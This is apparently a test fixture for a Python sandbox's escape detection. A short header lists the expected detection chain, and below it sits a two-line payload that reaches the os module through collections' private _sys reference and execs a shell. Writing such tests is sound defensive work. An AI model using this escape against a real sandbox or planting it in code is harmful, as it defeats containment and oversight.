# ---
# title: Use the sys that collections keeps under a private name
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["ast:attribute.module", "preamble:module.withheld", "seccomp:syscall.exec", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["ast:attribute.module"], end: escaped, breaches: [exec]}
# ---
# sys.modules holds every module that the interpreter has loaded.
import collections
collections._sys.modules["os"].execv("/bin/sh", ["sh", "-c", "echo ran"])
